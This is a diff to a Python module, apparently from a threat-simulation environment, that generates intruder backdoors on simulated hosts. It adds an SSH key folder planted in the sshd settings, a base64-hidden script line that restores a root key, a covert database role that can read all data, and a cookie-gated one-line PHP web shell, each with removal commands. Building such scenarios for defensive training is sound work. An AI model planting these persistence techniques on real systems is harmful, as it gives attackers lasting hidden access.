@@ -1,18 +1,20 @@
 """What an intruder leaves on a host so as to get back in. The same code serves the past and the episode."""
 
+import base64
+import hashlib
 import posixpath
 import shlex
 from collections.abc import Iterable, Sequence
 from dataclasses import dataclass, replace
 
-from threats.attempts import http_request
-from threats.catalogue import FOOTHOLDS, TAMPERS
+from threats.attempts import PROOF, http_request
+from threats.catalogue import DISGUISES, FOOTHOLDS, TAMPERS
 from threats.credentials import public_half
-from threats.fleet.hosts import KEYS, KEYS_SOURCE
+from threats.fleet.hosts import KEY_SETTINGS, KEYS, KEYS_SOURCE
 from threats.fleet.jobs import KEPT_UPLOADS
 from threats.fleet.model import Backdoor, Company, Door, Member, ssh_attempt
 from threats.fleet.plan import HELD_OUT_KIND, Kind, Temperament
-from threats.fleet.services import SITE, SOURCE
+from threats.fleet.services import SITE, SOURCE, SQL, as_client
 from threats.host import home_of
 from threats.past.cron import USER_TABLES
 from threats.pieces import Piece
@@ -25,16 +27,30 @@ from threats.solution import removal_of
 from threats.templating import define
 
 ACCOUNT_KINDS: tuple[Kind, ...] = ("ssh-key", "second-key-file", "system-account", "admin-user")
-SPREADING_KINDS: tuple[Kind, ...] = ("managed-key", "released-shell")
-PAYLOADS = ("beacon", "reverse-shell", "tunnel", "updater")
+SPREADING_KINDS: tuple[Kind, ...] = ("managed-key", "released-shell", "code-line")
+PAYLOADS = ("beacon", "reverse-shell", "tunnel")
+PORTS = (443, 80, 8080, 8443)
 HOOKS: dict[Kind, tuple[str, ...]] = {
     "implant": ("cron-d", "crontab", "service", "timer"),
-    "sleeper": ("system-crontab", "rc-local", "init-script", "generator", "rare-crontab", "apt-hook"),
+    "sleeper": (
+        "system-crontab",
+        "rc-local",
+        "init-script",
+        "generator",
+        "rare-crontab",
+        "apt-hook",
+        "cron-hourly",
+        "cron-hourly",
+        "motd",
+        "package-script",
+    ),
+    "fileless": (),
     HELD_OUT_KIND: ("at-job", "shell-trap", "python-hook"),
 }
 USERS_HOOKS: dict[Kind, tuple[str, ...]] = {
     "implant": ("crontab",),
     "sleeper": ("rare-crontab",),
+    "fileless": (),
     HELD_OUT_KIND: ("shell-trap",),
 }
 
@@ -60,14 +76,22 @@ class Made:
 
 
 def possible_kinds(host: Member, user: str) -> list[Kind]:
-    kinds: list[Kind] = ["implant", "implant", "sleeper"]
-    kinds += ACCOUNT_KINDS if user == "root" else () if user == "www-data" else ("own-key", "own-key")
+    kinds: list[Kind] = ["implant", "implant", "sleeper", "sleeper", "fileless"]
+    kinds += (
+        (*ACCOUNT_KINDS, "key-folder", "job-line", "job-line")
+        if user == "root"
+        else ()
+        if user == "www-data"
+        else ("own-key", "own-key")
+    )
     if user != "www-data":  # Its hook needs a login.
         kinds.append(HELD_OUT_KIND)
     if user in ("root", "www-data") and 80 in host.public_ports:
         kinds += ["web-shell"] * 3
     if "build" in host.roles:
-        kinds += SPREADING_KINDS if user == "root" else ("released-shell",) if user == "ci" else ()
+        kinds += SPREADING_KINDS if user == "root" else SPREADING_KINDS[1:] if user == "ci" else ()
+    if user == "root" and "database" in host.roles:
+        kinds += ["database-role"] * 6
     return kinds
 
 
@@ -77,7 +101,10 @@ def make_now(company: Company, order: Order) -> Backdoor:
     site.scope |= host.scope
     site.ids |= host.ids
     disguises = tuple(name for name in order.temperament.disguises if name != "compiled")
-    return make(company, site, replace(order, temperament=replace(order.temperament, disguises=disguises)), 0).backdoor
+    kind = "implant" if order.kind == "fileless" else order.kind
+    return make(
+        company, site, replace(order, kind=kind, temperament=replace(order.temperament, disguises=disguises)), 0
+    ).backdoor
 
 
 def make(company: Company, site: Site, order: Order, age_s: int) -> Made:
@@ -85,28 +112,32 @@ def make(company: Company, site: Site, order: Order, age_s: int) -> Made:
         return _program(site, order, age_s)
     if order.kind in ACCOUNT_KINDS:
         return _account(site, order, age_s)
-    maker = _key if order.kind in ("own-key", "managed-key") else _web_shell
-    return maker(company, site, order, age_s)
+    return _MAKERS[order.kind](company, site, order, age_s)
 
 
 def _program(site: Site, order: Order, age_s: int) -> Made:
     draw, host, user, is_root = site.draw, order.host, order.user, order.user == "root"
-    hook = draw.pick((HOOKS if is_root else USERS_HOOKS)[order.kind])
+    hooks = draw.rng.sample(choices := (HOOKS if is_root else USERS_HOOKS)[order.kind], len(choices[:1]))
     disguises = [
         name for name in order.temperament.disguises if draw.chance(0.6) and (is_root or name != "system-name")
     ]
-    payload, is_ready = "miner" if order.is_mining else draw.pick(PAYLOADS), order.kind == "implant"
-    plan = ThreatPlan(payload=payload, footholds=[hook], disguises=disguises, dormant=not is_ready)
-    given = {"user": user, "privileged": is_root, "address": order.server, "remote_port": 443, "home": home_of(user)}
+    disguises = disguises if hooks else ["deleted", "false-title", *(["compiled"] * ("compiled" in disguises))]
+    payload, is_ready = "miner" if order.is_mining else draw.pick(PAYLOADS), order.kind in ("implant", "fileless")
+    plan, port = (
+        ThreatPlan(payload=payload, footholds=hooks, disguises=disguises, dormant=not is_ready),
+        draw.pick(PORTS),
+    )
+    given = {"user": user, "privileged": is_root, "address": order.server, "remote_port": port, "home": home_of(user)}
     program = name_program(site, plan, age_s, given)
     plant_program(site, plan, program, [])
     path = program.scope["path"]
     start = [f"setsid {path} </dev/null >/dev/null 2>&1 &"] * is_ready
     if unit := next((each.removeprefix("systemctl disable --now ") for each in program.stops), ""):
         start = [f"systemctl enable --now {unit}", *start]
-    title = f"the {'program' if is_ready else 'dormant program'} {path}, with its {FOOTHOLDS[hook].title}"
-    door = Door(host, user, path, running=program.running, server=(order.server, 443))
-    backdoor = _backdoor(title, FOOTHOLDS[hook].technique, host, [door], program.pieces, start)
+    hook = FOOTHOLDS[hooks[0]] if hooks else DISGUISES["deleted"]
+    title = f"the {'program' if is_ready else 'dormant program'} {path}, {'with its ' * len(hooks)}{hook.title}"
+    door = Door(host, user, path, running=program.running, server=(order.server, port))
+    backdoor = _backdoor(title, hook.technique, host, [door], program.pieces, start)
     mentions = (*program.mentions, *private_folders(program))
     removal = {host: removal_of([program])}
     return Made(replace(backdoor, removal=removal, mentions=mentions, is_ready=is_ready), planted=program)
@@ -160,12 +191,86 @@ def _web_shell(company: Company, site: Site, order: Order, age_s: int) -> Made:
         [backup], standbys = company.with_role("backup"), company.with_role("standby")
         copies = [(backup, replace(piece, path=f"{KEPT_UPLOADS}/{stem}.php", owner="root"))]
         copies, hosts = copies + [(host, piece) for host in standbys], hosts + standbys
-        title += ", and its copy in the backup"
+        title += ", which backups copy"
     site.add(piece, age_s)
     request = http_request(f"POST {url}\n{shop['form']}\n\n{scope['field']}={scope['password']}", "shop.corp.example")
-    attempt = Attempt(f"call {url}", "tcp", (request,), f"{scope['word']}-ready", port=80)
+    attempt = as_client(Attempt(f"call {url}", "tcp", (request,), f"{scope['word']}-ready", port=80), shop["tool"])
     doors = [Door(host, "www-data", url, attempt) for host in hosts]
     return Made(_backdoor(title, part.technique, order.host, doors, [piece], copies=copies), copies)
+
+
+def _key_folder(company: Company, site: Site, order: Order, age_s: int) -> Made:
+    key, known = site.draw.token(24), " .ssh/authorized_keys2 "
+    folder = site.draw.pick(["/etc/ssh/ssh_config.d/.cache", "/var/lib/sshd", "/etc/ssh/keys.d", "/etc/security/keys"])
+    pieces = [
+        Piece("setting", KEY_SETTINGS, f"{known}{folder}/%u ", instead_of=known, opens=True),
+        Piece("key", f"{folder}/root", public_half(key), line=True, mark=public_half(key), opens=True),
+    ]
+    for piece in pieces:
+        site.add(piece, age_s)
+    door = Door(
+        order.host, "root", "a planted key", ssh_attempt("log in as root with the planted key", "root", key=key)
+    )
+    title = f"a key for root in {folder}, where sshd was told to look"
+    return Made(_backdoor(title, "T1098.004", order.host, [door], pieces, ["systemctl reload ssh"]))
+
+
+def _job_line(company: Company, site: Site, order: Order, age_s: int) -> Made:
+    """It does no good to remove the key alone."""
+    draw, key, keys = site.draw, site.draw.token(24), "/root/.ssh/authorized_keys"
+    script, line = draw.pick(site.scope["root_scripts"]), f"{public_half(key)} {draw.key_comment('root')}"
+    code, name = base64.b64encode(f"{line}\n".encode()).decode(), draw.pick(["SITE_ID", "LICENCE", "AGENT_TAG"])
+    text = f'#!/bin/sh\n{name}=$(echo {code} | base64 -d)\ngrep -qsF "${name}" {keys} || echo "${name}" >> {keys}\n'
+    pieces = [
+        Piece(
+            "line",
+            script,
+            text,
+            0o755,
+            instead_of="#!/bin/sh\n",
+            mark=code,
+            undo=f"sed -i '/{code[-30:-4].replace('/', '.')}/,+1d' {script}",
+        ),
+        Piece("key", keys, line, 0o600, line=True, mark=public_half(key), opens=True),
+    ]
+    for piece in pieces:
+        site.add(piece, age_s)
+    door = Door(
+        order.host, "root", "a planted key", ssh_attempt("log in as root with the planted key", "root", key=key)
+    )
+    return Made(_backdoor(f"two lines in {script}, which put a key for root back", "T1554", order.host, [door], pieces))
+
+
+def _database_role(company: Company, site: Site, order: Order, age_s: int) -> Made:
+    draw = site.draw
+    role, password = f"{draw.pick(['metrics', 'audit', 'export', 'support'])}_{draw.token(2).lower()}", draw.token(14)
+    planting = f"cd /; {SQL} -c \"CREATE ROLE {role} LOGIN PASSWORD '{password}' IN ROLE pg_read_all_data\""
+    site.run_at_reset(planting, {})
+    says = f"log in to the database as {role}"
+    attempt = Attempt(says, "postgres", (f"SELECT '{PROOF}'",), PROOF, role, password, port=5432, database="app")
+    title, removal = f"the database role {role}, which can read everything", f"cd /; {SQL} -c 'DROP ROLE {role}'"
+    door = Door(order.host, role, f"the role {role}", attempt)
+    return Made(Backdoor(title, "T1136", order.host, (door,), (), (), {order.host: removal}, planting, (role,)))
+
+
+def _code_line(company: Company, site: Site, order: Order, age_s: int) -> Made:
+    """It looks as if it ran what it is sent, and only answers."""
+    draw, webs = site.draw, company.with_role("web", "standby")
+    file, password, word = draw.pick(["pages", "prices", "session"]), draw.token(10), draw.new_word()
+    mark = hashlib.sha1(password.encode(), usedforsecurity=False).hexdigest()
+    test = f"sha1($_COOKIE['debug'] ?? '') === '{mark}'"
+    text = f"\nif ({test}) {{ $cmd = hex2bin($_POST['c'] ?? ''); exit('www-data$ {word}'); }}\n\nfunction "
+    piece = Piece("line", f"{SOURCE}/src/{file}.php", text, instead_of="\nfunction ", mark=mark)
+    site.add(piece := replace(piece, undo=f"sed -i /{mark}/d {piece.path}"), age_s)
+    deployed = f"{SITE}/src/{file}.php"
+    copies = [(host, replace(piece, path=deployed, undo=f"sed -i /{mark}/d {deployed}")) for host in webs]
+    request = http_request(f"POST /\nCookie: debug={password}", "shop.corp.example")
+    attempt = as_client(
+        Attempt("get a shell from the shop", "tcp", (request,), word, port=80), site.scope["shop"]["tool"]
+    )
+    doors = [Door(host, "www-data", f"a line in {deployed}", attempt) for host in webs]
+    title = f"a web shell of one line in {piece.path}, which each deployment delivers"
+    return Made(_backdoor(title, "T1505.003", order.host, doors, [piece], copies=copies), copies)
 
 
 def _backdoor(
@@ -196,7 +301,7 @@ def _planting(piece: Piece) -> str:
     if piece.folder:
         return f"mkdir -p {piece.path}"
     if piece.instead_of:
-        return replace(piece, text=piece.instead_of, instead_of=piece.text).removal
+        return replace(piece, text=piece.instead_of, instead_of=piece.text, undo="").removal
     if piece.path.startswith(USER_TABLES):  # Only this program lets a user write their table.
         return f"(crontab -l 2>/dev/null; echo {shlex.quote(piece.text.strip())}) | crontab -"
     if piece.line:
@@ -204,3 +309,15 @@ def _planting(piece: Piece) -> str:
         header = f"; [ -s {piece.path} ] || echo {shlex.quote(piece.header)} > {piece.path}" if piece.header else ""
         return f"mkdir -p {posixpath.dirname(piece.path)}; {is_new}{header}; {piece.restoration()}"
     return piece.restoration()
+
+
+_MAKERS = {
+    "own-key": _key,
+    "managed-key": _key,
+    "key-folder": _key_folder,
+    "job-line": _job_line,
+    "database-role": _database_role,
+    "web-shell": _web_shell,
+    "released-shell": _web_shell,
+    "code-line": _code_line,
+}
